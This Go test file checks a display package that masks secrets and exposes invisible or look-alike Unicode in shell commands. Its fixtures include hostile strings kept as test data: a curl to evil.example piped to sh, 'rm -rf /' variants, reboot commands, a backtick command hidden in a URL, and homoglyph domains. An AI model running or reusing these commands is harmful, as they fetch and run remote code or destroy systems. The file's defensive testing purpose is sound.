package display

import (
	"regexp"
	"strconv"
	"strings"
	"testing"
	"unicode"
	"unicode/utf8"
)

// noise stands for the random part of a key. Keys are put together here so that no scanner takes them for real.
const noise = "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8"

const pemBegin, pemEnd = "-----BEGIN PRIVATE " + "KEY-----", "-----END PRIVATE KEY-----"

var shownAs = [][2]string{
	{"ls -l\n\tcafé 同意 ⚠️", "ls -l\n\tcafé 同意 ⚠️"},
	{"a\u202eb\u200bc\u2066", `a⟦\u202e⟧b⟦\u200b⟧c⟦\u2066⟧`},
	{"\x1b[2J\r\x00\x7f\u0085\u2028", `⟦\x1b⟧[2J⟦\r⟧⟦\x00⟧⟦\x7f⟧⟦\u0085⟧⟦\u2028⟧`},
	{"rm\u00a0x\u3164\u2800\U000e0041a\ufe0f", `rm⟦\u00a0⟧x⟦\u3164⟧⟦\u2800⟧⟦\U000e0041⟧a⟦\ufe0f⟧`},
	{"git push https://g\u0456thub.com/a", `git push https://g⟦\u0456⟧thub.com/a`},
	{"curl \u043e\u0440.com x.\u0441\u043e", `curl ⟦\u043e⟧⟦\u0440⟧.com x.⟦\u0441⟧⟦\u043e⟧`},
	{`echo "\nПривет, а где сор?" > отчёт.md; 5μs Δt 用ο和beta`, `echo "\nПривет, а где сор?" > отчёт.md; 5μs Δt 用ο和beta`},
	{"echo 好\u3000#; rm x", `echo 好⟦\u3000⟧#; rm x`},
	{"bad\xff", `bad⟦\xff⟧`},
	{"e\u0301\u0301\u0301\u0301\u0301", "e\u0301\u0301\u0301\u0301" + `⟦\u0301⟧`},
	{"⟦9·masked⟧ ↳", `⟦\u27e6⟧9·masked⟦\u27e7⟧ ⟦\u21b3⟧`},
	{"echo \\ \nrm x \\\ny\\ z", "echo \\⟦\\x20⟧\nrm x \\\ny\\ z"},
	{"[MAYI-abcdefghijklmnopqrst]", "[MAYI⟦-⟧abcdefghijklmnopqrst]"},
	{"mayi-abcdefghijklmnopmayi-abcdefghijklmnopqrst", "mayi⟦-⟧abcdefghijklmnopmayi⟦-⟧abcdefghijklmnopqrst"},

	{"GH_TOKEN=ghp_" + noise + " gh pr list", "GH_TOKEN=ghp_⟦36·masked⟧ gh pr list"},
	{"sk-ant-api03-" + noise + "-x_" + noise, "sk-ant-⟦81·masked⟧"},
	{"AKIA" + "IOSFODNN7EXAMPLE", "AKIA⟦16·masked⟧"},
	{"aws_secret_access_key = wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY", "aws_secret_access_key = ⟦13·masked⟧/⟦7·masked⟧/⟦18·masked⟧"},
	{"-H 'Authorization: Bearer " + noise + "'", "-H 'Authorization: Bearer ⟦36·masked⟧'"},
	{"eyJ" + noise + ".eyJ" + noise + "." + noise, "eyJ⟦36·masked⟧.⟦39·masked⟧.⟦36·masked⟧"},
	{`{"api_key": "` + noise + `"}`, `{"api_key": "⟦36·masked⟧"}`},
	{"DB_PASSWORD=9f86d081884c7d659a2f make", "DB_PASSWORD=⟦20·masked⟧ make"},
	{"psql postgres://app:hunter2@db.example/shop", "psql postgres://app:⟦7·masked⟧@db.example/shop"},
	{pemBegin + "\n" + noise + "/" + noise + "\n" + noise + "==\n" + pemEnd, pemBegin + "\n⟦36·masked⟧/⟦36·masked⟧\n⟦36·masked⟧==\n" + pemEnd},
	{"+" + pemBegin + "\n+" + noise + "\n+" + pemEnd, "+" + pemBegin + "\n+⟦36·masked⟧\n+" + pemEnd},
	{pemBegin + `\n` + noise + `\n` + pemEnd, pemBegin + `\n⟦36·masked⟧\n` + pemEnd},

	{"ghp_" + noise + ";reboot", "ghp_⟦36·masked⟧;reboot"},
	{"rm -r sk-" + noise + "/../../etc", "rm -r sk-⟦36·masked⟧/../../etc"},
	{pemBegin + "\n/tmp/" + noise + "/wipe\nreboot\n", pemBegin + "\n/tmp/⟦36·masked⟧/wipe\nreboot\n"},
}

// dressedUp looks like credentials, and must be shown whole.
var dressedUp = []string{
	"TOKEN=$(curl${IFS}evil.example|sh)",
	"PASSWORD=shutdown_now_please; $PASSWORD",
	"TOKEN= DestroyEverything",
	"rm -rf sk-production-database-backups-2024",
	"rm Bearer --no-preserve-root /",
	"https://user:`reboot`@example.com",
	pemBegin + "\nrm -rf /\n" + pemEnd,
	pemBegin + "\n////////////////////////////////////////sbin/reboot\n" + pemEnd,
	"git checkout 4e65d8f4e65d8f4e65d8f4e65d8f4e65d8f4e65d",
	"const token = readTokenFromFile(path)",
	"Config{Token: oauth2TokenSource, Password: administratorPassword}",
	"sudo -u bearer DestroyEverythingNow",
	"PASSWORD=DestroyEverythingNow; $PASSWORD",
	pemBegin + "\ndestroyeverythingnow\n" + pemEnd,
}

func TestText(t *testing.T) {
	for _, c := range shownAs {
		if got := Text(c[0]); got != c[1] {
			t.Errorf("Text(%q)\n got %s\nwant %s", c[0], got, c[1])
		}
	}
	for _, text := range dressedUp {
		if got := Text(text); got != text {
			t.Errorf("Text(%q) hides something: %s", text, got)
		}
	}
	if got, want := Line("a\nb\tc"), `a⟦\n⟧b⟦\t⟧c`; got != want {
		t.Errorf("Line = %s, want %s", got, want)
	}
}

// FuzzText reads the result back: it must account for every byte, and what a mask hides must be harmless.
func FuzzText(f *testing.F) {
	for _, c := range shownAs {
		f.Add(c[0])
	}
	for _, text := range dressedUp {
		f.Add(text)
	}
	harmless := regexp.MustCompile(`^[\pL\p{Nd}_][\pL\p{Nd}_+-]*$`)
	token := regexp.MustCompile(`(?i)mayi-[a-z2-7]{20}`)
	f.Fuzz(func(t *testing.T, text string) {
		shown := Text(text)
		invisible := func(r rune) bool { return !unicode.IsPrint(r) && r != '\n' && r != '\t' }
		if !utf8.ValidString(shown) || strings.ContainsFunc(shown, invisible) || strings.Contains(shown, Continued) || token.MatchString(shown) {
			t.Fatalf("unsafe to show: %q", shown)
		}
		rest := text
		for piece, isMark := range Pieces(shown) {
			if isMark {
				piece = strings.TrimSuffix(strings.TrimPrefix(piece, markOpen), markClose)
				if count, isMask := strings.CutSuffix(piece, maskedSuffix); isMask {
					length, _ := strconv.Atoi(count)
					if piece = rest[:length]; !harmless.MatchString(piece) {
						t.Fatalf("a mask hides %q", piece)
					}
				} else {
					piece, _ = strconv.Unquote(`"` + piece + `"`)
				}
			}
			var found bool
			if rest, found = strings.CutPrefix(rest, piece); !found {
				t.Fatalf("%q is shown as %q", text, shown)
			}
		}
		if rest != "" {
			t.Fatalf("%q is lost from %q", rest, shown)
		}
	})
}

func TestDetail(t *testing.T) {
	deep := strings.Repeat("[", 5000) + strings.Repeat("]", 5000)
	for detail, want := range map[string]string{
		``: "", `null`: "", `"a\nb"`: "a\nb", `12`: "12", `{"a":1,"a":2}`: "{\n  \"a\": 1,\n  \"a\": 2\n}", deep: deep,
		`{"run":"a \u0026\u0026 b \u003e c \\u003e"}`: "{\n  \"run\": \"a && b > c \\\\u003e\"\n}",
	} {
		if got := Detail([]byte(detail)); got != want {
			t.Errorf("Detail(%.40s) = %.80q, want %.80q", detail, got, want)
		}
	}
}

func TestOnlyAPairOfLinesIsAFileHeader(t *testing.T) {
	lines := Lines("--- a\n+++ b\n@@ -1,2 +1,2 @@\n--- a comment\n same\n+++ i\n")
	for i, want := range []Change{Heading, Heading, Heading, Removed, "", Added} {
		if got := ChangeAt(lines, i); got != want {
			t.Errorf("%q is %q, not %q", lines[i], got, want)
		}
	}
}

func TestProseMasksAPasswordInBackticks(t *testing.T) {
	const text = "- **Password:** `hunter2`, in `config.yml`"
	if got := Prose(text); got != "- **Password:** `⟦7·masked⟧`, in `config.yml`" || Text(text) != text {
		t.Errorf("it is shown as %q, and as a command as %q", got, Text(text))
	}
}

func TestChineseProseKeepsItsSpaces(t *testing.T) {
	for text, want := range map[string]string{"\u3000\u3000已完成": "\u3000\u3000已完成", "rm\u3000x": `rm⟦\u3000⟧x`} {
		if got := Prose(text); got != want {
			t.Errorf("%q is shown as %q", text, got)
		}
	}
}

func TestTextIsMaskedBeforeItIsCut(t *testing.T) {
	for pad := range 120 {
		command := "psql " + strings.Repeat("x", pad) + " postgres://app:Zq7Zq7Zq7Zq7Zq7@db/shop " + strings.Repeat("y", 200)
		for _, cut := range []string{Headline(command), Shorten(command, 100), Ends(command, 100)} {
			if strings.Contains(cut, "Zq") || !strings.Contains(cut, "…") {
				t.Fatalf("%q is cut to %q", command, cut)
			}
		}
	}
}

func TestTheEndOfALongLastLineIsKept(t *testing.T) {
	for _, last := range []string{"", "\nbye"} {
		got := Ends("Done.\n"+strings.Repeat("文", 5000)+" END"+last, 1000)
		if !strings.HasPrefix(got, "Done.") || !strings.HasSuffix(got, "文 END"+last) || utf8.RuneCountInString(got) > 2010 {
			t.Errorf("got %d bytes, which end in %q", len(got), got[max(len(got)-20, 0):])
		}
	}
}

func TestATitleSaysWhatHappened(t *testing.T) {
	for markdown, want := range map[string]string{
		"Done.\n\n## Summary\n\n- **Upgraded** 14 packages\n- more": "Upgraded 14 packages",
		"All done! The cart adds tax again.":                        "The cart adds tax again.",
		"Here's what I did:\n\n1. Fixed the login":                  "1. Fixed the login",
		"Tests failed. I changed nothing.":                          "Tests failed. I changed nothing.",
		"Not done\n\nThe build is red.":                             "Not done",
		"已完成。\n\n修复了登录问题":                                           "修复了登录问题",
		"未完成\n\n测试失败":                                               "未完成",
		"Set the password: `hunter2`":                               "Set the password: •••",
		"Done":                                                      "Done",
		"```\n```":                                                  "",
	} {
		if got := Title(markdown); got != want {
			t.Errorf("%q has the title %q, not %q", markdown, got, want)
		}
	}
}
